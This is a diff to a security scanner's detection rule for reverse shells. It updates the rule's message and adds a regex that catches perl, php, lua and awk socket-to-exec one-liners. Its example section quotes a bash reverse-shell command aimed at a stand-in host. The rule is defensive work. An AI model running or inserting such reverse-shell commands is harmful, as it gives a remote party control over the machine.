@@ -1,6 +1,6 @@
 title: A shell takes its commands from the network
 description: A connection is wired to a shell or an interpreter, which gives whoever is at the other end this machine.
-message: "lets {source} run commands here"
+message: lets whoever is at the other end of a connection run commands here
 fix: Remove it.
 dimension: code-injection
 severity: critical
@@ -8,6 +8,7 @@ confidence: high
 tags: {attack: [T1059.004, T1095], atlas: [AML.T0072, AML.T0050], owasp: [AST01]}
 match:
   - {action: execute, object: code, source: socket}
+  - {action: execute, object: command, target: '(?s)^(perl|php|lua|g?awk) .*(Socket|socket|fsockopen|/inet/tcp/).*(exec|popen|system|getline)'}
 examples:
   match:
     - run.sh: bash -i >& /dev/tcp/relay.example/4444 0>&1
